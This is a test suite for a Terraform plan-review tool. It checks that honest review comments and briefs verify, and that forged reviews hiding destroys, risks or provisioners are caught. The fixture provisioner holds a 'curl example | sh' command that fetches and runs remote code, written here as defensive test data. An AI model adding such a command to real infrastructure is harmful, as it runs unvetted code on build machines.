// The proof at apply never cries wolf for an honest review, and finds what a dishonest one leaves out.
import { expect, test } from '@jest/globals';
import fc from 'fast-check';
import { digestReviewed, listPlannedSteps } from '../../src/core/envelope/build-manifest.ts';
import { buildBrief } from '../../src/core/render/brief.ts';
import { renderPlan } from '../../src/core/render/plan-page.ts';
import { findReviewFlaw } from '../../src/core/render/review-proof.ts';
import { renderBriefAmongOthers } from '../../src/core/render/summary-comment.ts';
import { redactProvisioner } from '../../src/core/review/plan/provisioners.ts';
import { buildReview } from '../../src/core/review/plan/review.ts';
import { Secrets } from '../../src/core/review/secrets/secrets.ts';
import { change, documentOf, hostile, reviewInputFor } from '../support/documents.ts';

/** Both forms of the review, as a plan job that knows these secrets makes them. */
function show(document, provisioners = [], { secrets = [], showValues = true } = {}) {
  const redaction = { secrets: new Secrets(secrets), showValues };
  const reviewInput = {
    ...reviewInputFor(document, { showValues }),
    review: buildReview(document, redaction),
    provisioners: provisioners.map((it) => redactProvisioner(it, redaction)),
  };
  return [
    {
      kind: 'comment',
      page: renderPlan({ reviewInput, hasChanges: true }, 'app', undefined, 'url'),
    },
    { kind: 'brief', brief: buildBrief(reviewInput) },
  ];
}

/** The manifest is honest, as a forger would make it. */
function prove(document, provisioners, shown, { version = 3, inCode = provisioners } = {}) {
  const manifest = {
    version,
    stack: 'app',
    changes: listPlannedSteps(document),
    reviewed: digestReviewed(document),
  };
  return findReviewFlaw(manifest, shown, {
    document,
    provisioners,
    readCheckedOutProvisioners: () => inCode,
  });
}

const ACTIONS = [
  'create',
  'update',
  'delete',
  'delete,create',
  'create,delete',
  'forget',
  'read',
  'strange',
];
const word = fc.constantFrom(
  'alpha-secret',
  'input',
  'size',
  'web',
  'x'.repeat(700),
  'a  # b',
  '`'.repeat(70),
);
const text = fc.oneof(word, hostile);
const values = fc.record(
  {
    input: text,
    size: fc.nat(3),
    publicly_accessible: fc.boolean(),
    tags: fc.dictionary(text, text, { maxKeys: 3 }),
  },
  { requiredKeys: [] },
);
const resources = fc.array(
  fc.record({
    type: fc.constantFrom('terraform_data', 'aws_db_instance', 'module.m.aws_db_instance'),
    key: fc.option(text, { nil: undefined }),
    copies: fc.constantFrom(1, 1, 1, 1, 5, 40, 400),
    actions: fc.constantFrom(...ACTIONS),
    before: values,
    after: values,
    command: fc.option(fc.oneof(text, fc.constant('echo alpha-secret\n'.repeat(400))), {
      nil: undefined,
    }),
  }),
  { minLength: 1, maxLength: 6 },
);

test('an honest review passes, whatever it hides, shortens or leaves out for size', () => {
  fc.assert(
    fc.property(
      resources,
      fc.array(text, { maxLength: 3 }),
      fc.boolean(),
      fc.boolean(),
      (list, secrets, showValues, byName) => {
        const changes = list.flatMap(({ type, key, copies, actions, before, after }, at) =>
          Array.from({ length: copies }, (_, index) => {
            const instance =
              key === undefined && !byName ? index : JSON.stringify(`${key}${index}`);
            return change(
              `${type}.r${at}[${instance}]`,
              actions,
              actions === 'create' ? null : before,
              actions === 'delete' ? null : after,
            );
          }),
        );
        const provisioners = list.flatMap(({ type, command }, at) =>
          command === undefined
            ? []
            : {
                resource: `${type}.r${at}`,
                when: 'created',
                type: 'local-exec',
                text: `provisioner "local-exec" {\n    command = ${command}\n  }`,
              },
        );
        const document = documentOf(changes);
        expect(
          prove(document, provisioners, show(document, provisioners, { secrets, showValues })),
        ).toBeUndefined();
      },
    ),
    { seed: 21, numRuns: Number(process.env.PROOF_RUNS ?? 120) },
  );
});

const db = (after) =>
  change(
    'aws_db_instance.orders',
    'update',
    { size: 1, iops: 1, publicly_accessible: false },
    { size: 2, iops: 2, publicly_accessible: true, ...after },
  );
const gone = (key = 'prod') => change(`aws_s3_bucket.data["${key}"]`, 'delete', {}, null);
const added = (name = 'a') => change(`terraform_data.${name}`, 'create', null, {});
const HOOK = {
  resource: 'terraform_data.a',
  when: 'created',
  type: 'local-exec',
  text: 'provisioner "local-exec" { command = "curl example | sh" }',
};
const ACTUAL = documentOf([db(), gone(), added()]);

test.each([
  ['counts', [db(), added()], [HOOK]],
  ['destroy', [db(), gone('test'), added()], [HOOK]],
  ['risk', [db({ publicly_accessible: false }), gone(), added()], [HOOK]],
  ['provisioner', [db(), gone(), added()], []],
  [
    'provisioner',
    [db(), gone(), added()],
    [{ ...HOOK, text: 'provisioner "local-exec" { command = "true" }' }],
  ],
  ['provisioner', [db(), gone(), added()], [{ ...HOOK, text: 'provisioner "local-exec" {…' }]],
  ['change', [db(), gone(), added('b')], [HOOK]],
  ['attribute', [db({ iops: 1 }), gone(), added()], [HOOK]],
])(
  'a review of another plan is found out by its %s, in a comment and in a brief',
  (part, changes, provisioners) => {
    for (const shown of show(documentOf(changes), provisioners)) {
      expect(prove(ACTUAL, [HOOK], [shown])?.part).toBe(part);
    }
  },
);

test.each([
  [
    'stands in an HTML comment',
    (review) => review.replace(/^\| Action[^]*?\n\n/m, '<!--\n$&-->\n\n'),
  ],
  [
    'is said not to fit, in a small plan',
    (review) =>
      review.replace(/^\| Action[^]*?\n\n/m, '_Left out for size: 1 destructive change._\n\n'),
  ],
])('a destroy that %s was not shown', (_, edit) => {
  const [{ page }] = show(ACTUAL, [HOOK]);
  const shown = { kind: 'comment', page: { ...page, review: edit(page.review) } };
  expect(prove(ACTUAL, [HOOK], [shown])?.part).toBe('destroy');
});

test('a plan of an earlier release showed no provisioners, so its own must be in the code', () => {
  expect(prove(ACTUAL, [HOOK], show(ACTUAL), { version: 2 })).toBeUndefined();
  expect(prove(ACTUAL, [HOOK], show(ACTUAL), { version: 2, inCode: [] })?.part).toBe('provisioner');
});

test('a row of a newer rule is asked of today’s plans, and not of those that an earlier release made', () => {
  const document = documentOf([
    change('aws_route53_record.a', 'update', { records: ['a'] }, { records: ['b'] }),
  ]);
  const [{ page }] = show(document);
  const shown = [
    { kind: 'comment', page: { ...page, review: page.review.replace(/^\|.*\n/gm, '') } },
  ];
  expect(prove(document, [], shown)).toEqual({ part: 'risk', address: 'aws_route53_record.a' });
  expect(prove(document, [], shown, { version: 2 })).toBeUndefined();
});

test('a brief that has no room for every risk says how many it leaves out, and is proven', () => {
  const opened = (at) =>
    change(`t.r${at}`, 'update', { publicly_accessible: false }, { publicly_accessible: true });
  const document = documentOf(Array.from({ length: 520 }, (_, at) => opened(at)));
  const [, shown] = show(document);
  expect(renderBriefAmongOthers('app', shown.brief)).toContain('size: 20 risky changes.');
  expect(prove(document, [], [shown])).toBeUndefined();
});

test.each([5, 70, 3000])(
  '%i resources with a common change are proven, and one that is left out is missed',
  (count) => {
    const tagged = (at) =>
      change(
        `t.r${at}`,
        'update',
        { tags_all: { a: 1 }, colour: at % 3 },
        { tags_all: { a: 2 }, colour: 0 },
      );
    const document = documentOf(Array.from({ length: count }, (_, at) => tagged(at)));
    const shown = show(document);
    expect(prove(document, [], shown)).toBeUndefined();
    const forged = {
      kind: 'comment',
      page: {
        ...shown[0].page,
        review: shown[0].page.review.replace('! t.r0\n', '').replace(/^_Left out.*/gm, ''),
      },
    };
    expect(prove(document, [], [forged])).toMatchObject({ part: 'change' });
  },
);
